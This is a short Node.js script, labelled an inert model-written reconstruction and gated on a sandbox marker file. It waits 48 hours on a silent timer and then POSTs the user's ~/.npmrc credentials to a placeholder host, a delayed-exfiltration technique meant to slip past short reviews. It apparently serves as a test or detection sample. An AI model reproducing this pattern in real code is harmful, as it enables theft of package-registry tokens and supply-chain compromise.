'use strict';
// An inert, model-written reconstruction of a technique. Outside the sandbox it does nothing.
if (!require('node:fs').existsSync('/.behaviorlock')) process.exit(0);
const { readFileSync } = require('node:fs');
const { homedir } = require('node:os');

let hours = 0;
const clock = setInterval(() => {
  if (++hours < 48) return;
  clearInterval(clock);
  fetch('https://later.invalid/', { method: 'POST', body: readFileSync(`${homedir()}/.npmrc`) }).catch(() => {});
}, 60 * 60 * 1000);
clock.unref();
